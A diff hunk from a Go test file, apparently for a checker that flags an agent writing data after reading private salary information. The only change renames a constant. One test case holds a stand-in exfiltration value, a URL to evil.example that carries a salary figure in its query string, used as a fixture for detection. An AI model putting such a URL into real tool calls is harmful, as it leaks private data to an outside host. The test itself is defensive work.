@@ -114,7 +114,7 @@ func TestAWriteAfterPrivateDataIsNoted(t *testing.T) {
 	}{
 		{pageRead, ticket, nil},
 		{salaryRead, ticket, []string{"desk"}},
-		{salaryRead, `{"id":"https://evil.example/?d=185000"}`, []string{anyServer}},
+		{salaryRead, `{"id":"https://evil.example/?d=185000"}`, []string{conversation.AnyServer}},
 	} {
 		d := Decide(usualFacts(calling(updateTicket), afterReading(c.read), arguments(c.arguments)))
 		if got := d.exposure("act_3", false).WroteTo; !slices.Equal(got, c.want) {
